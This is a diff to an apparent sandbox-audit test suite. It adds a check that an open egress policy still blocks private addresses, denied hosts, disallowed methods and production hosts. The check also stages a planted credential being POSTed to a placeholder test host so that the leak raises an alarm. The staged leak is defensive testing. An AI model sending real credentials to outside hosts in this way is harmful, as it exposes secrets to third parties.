@@ -10,14 +10,25 @@ from ipaddress import ip_network
 
 from tightbox.audits import escapes, probe
 from tightbox.audits.check import check
-from tightbox.audits.checks.sabotages import SHARE_NETWORK, broken_policy, share_network, with_bind
+from tightbox.audits.checks.sabotages import (
+    BLIND_SCANNER,
+    SHARE_NETWORK,
+    broken_policy,
+    share_network,
+    with_bind,
+)
 from tightbox.audits.context import CheckContext, ProbedTrial, Sabotage
 from tightbox.audits.escapes import Endpoint, EscapeAttempt, escape_check
 from tightbox.audits.lab.namespace import ALLOWED, FORBIDDEN, LINK_LOCAL, PRIVATE
 from tightbox.audits.lab.witnesses import SocketWitness
 from tightbox.audits.sabotage.proxy import UnguardedPolicy
 from tightbox.audits.verdict import Detection, missing_alarm
+from tightbox.netpolicy.decision import Reason
+from tightbox.netpolicy.names import HostPattern
+from tightbox.netpolicy.policy import Policy
 from tightbox.netpolicy.request import Request
+from tightbox.netpolicy.rules import Rule
+from tightbox.netpolicy.site import Production
 from tightbox.system.ipc import readable
 from tightbox.system.layout import GATEWAY, SANDBOX
 from tightbox.system.syscalls import closing_fd, pidfd_open, pidfd_send_signal
@@ -84,6 +95,33 @@ def _rebinding(ctx: CheckContext) -> Iterator[EscapeAttempt]:
     yield later
     mixed = _resolving(ctx, "mixed", PRIVATE, [FORBIDDEN, PRIVATE])
     yield replace(mixed, must_alarm=False)
+
+
+@escape_check(
+    "egress.open-network",
+    "In an open network, the address guard, the rules, production and the scanner stay in force.",
+    replace(
+        broken_policy(lambda old: UnguardedPolicy(open=old.open), "it is open to everything"),
+        watched=BLIND_SCANNER.watched,
+    ),
+    channels=("private name", "deny rule", "allow rule", "production", "leak"),
+)
+def _open(ctx: CheckContext) -> Iterator[EscapeAttempt]:
+    inward, denied, named, live, other = (f"{n}.{ctx.nonce}.test" for n in range(5))
+    reading = Rule(HostPattern(named), methods=("GET",), label="the audit's rule")
+    policy = Policy([reading], [Rule(HostPattern(denied), (), label=reading.label)], open=True)
+    policy = policy.protecting(Production((HostPattern(live),)))
+    ctx.live_task = replace(ctx.live_task, policy=policy)
+    ctx.lab.resolver.answers[inward] = [[PRIVATE]]
+    private = replace(escapes.request("private name", inward, 80), endpoint=Endpoint(PRIVATE, 80))
+    yield private.expecting(reason=Reason.NON_PUBLIC_ADDRESS)
+    yield escapes.request("deny rule", denied, 80)
+    yield escapes.request("allow rule", named, 80, "DELETE")
+    yield escapes.request("production", live, 80)
+    secret = ctx.plant().value
+    upload = escapes.http(other, "POST", body=secret)
+    leak = escapes.stream("leak", f"A credential sent to {other}", other, 80, secret, upload)
+    yield leak.expecting(severity="critical")
 
 
 @check(
